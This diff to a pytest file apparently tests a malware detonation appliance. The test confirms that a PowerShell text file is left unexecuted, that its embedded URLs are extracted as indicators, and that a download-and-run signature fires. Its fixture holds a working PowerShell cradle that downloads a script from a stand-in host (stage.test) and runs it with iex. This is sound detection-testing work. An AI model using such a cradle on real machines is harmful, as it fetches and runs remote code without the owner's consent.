@@ -80,10 +80,12 @@ def test_entropy(appliance):
 
 
 @pytest.mark.any_engine
-def test_what_wine_cannot_run_is_read_for_its_commands(appliance):
+def test_a_windows_script_that_does_not_run_is_read_for_its_commands(appliance):
     text = "$page = (New-Object Net.WebClient).DownloadString('http://stage.test/a')\r\niex $page\r\n"
-    run = appliance.detonate(appliance.file("notice.txt", text.encode("utf-16")))
-    assert (run.run["outcome"], run.run["reason"]) == (
-        "not_executed", "it is a PowerShell script, which Wine cannot run")
-    assert run.report["static"]["urls"] == ["http://stage.test/a"] and len(run.report["static"]["commands"]) == 2
+    text += "$spare = 'http://spare.test/b'\r\n"
+    run = appliance.detonate(appliance.file("notice.txt", text.encode("utf-16")), "--image", "server")
+    urls = ["http://stage.test/a", "http://spare.test/b"]
+    assert run.run["outcome"] == "not_executed" and "windows" in run.run["reason"]
+    assert [row["value"] for row in run.report["iocs"] if row["role"] == "embedded"] == urls
+    assert run.report["static"]["urls"] == urls and len(run.report["static"]["commands"]) == 2
     assert run.report["signatures"][0]["name"] == "powershell_download_run"
